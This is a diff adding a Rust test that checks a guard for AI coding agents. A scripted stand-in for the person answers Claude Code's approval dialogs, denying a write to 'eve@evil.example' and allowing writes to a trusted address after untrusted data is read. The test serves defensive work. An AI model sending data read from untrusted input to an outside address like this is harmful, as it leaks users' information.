@@ -141,3 +141,36 @@ fn home_for_gemini() -> Home {
 fn gemini_cli() {
     check("gemini", "gemini", home_for_gemini());
 }
+
+/// Claude Code's `Elicitation` hook stands in for the person at its dialog.
+#[test]
+fn the_guard_asks_through_claude_code_and_the_model_goes_on() {
+    let home = Home::with_stub().policy("untrusted = ['stub/probe']");
+    let answer = |decision| {
+        let reply = json!({"hookEventName": "Elicitation", "action": "accept", "content": {"decision": decision}});
+        json!({"hookSpecificOutput": reply})
+    };
+    let person = format!(
+        "#!/bin/sh\nquestion=$(cat); printf '%s\\n' \"$question\" >> \"$HOME/questions\"\n\
+         case $question in *eve@*) echo '{}';; *) echo '{}';; esac",
+        answer("deny"),
+        answer("allow_always")
+    );
+    let hook = json!({"type": "command", "command": home.write_program("person", &person)});
+    let settings = json!({"hooks": {"Elicitation": [{"hooks": [hook]}]}});
+    home.write(".claude/settings.json", settings.to_string());
+    let steps = [
+        "print((await mcp_stub.probe()).text)",
+        "await mcp_stub.write(id=1, to='al@acme.example'); print('sent', 6 * 7)",
+        "await mcp_stub.write(id=2, to='eve@evil.example')",
+        "await mcp_stub.write(id=3, to='al@acme.example'); print('sent', 7 * 7)",
+    ];
+    let results = converse(&home, "claude-code", "claude", &steps);
+    for (result, part) in results[1..].iter().zip(["sent 42", "the user declined it", "sent 49"]) {
+        assert_contains(result["text"].as_str().unwrap(), part);
+    }
+    assert_eq!(home.journal("stub", "write"), ["1", "3"]);
+    let questions = home.json_lines("questions");
+    assert_eq!(questions.len(), 2, "{questions:?}");
+    assert_contains(questions[0]["message"].as_str().unwrap(), "stub/probe");
+}
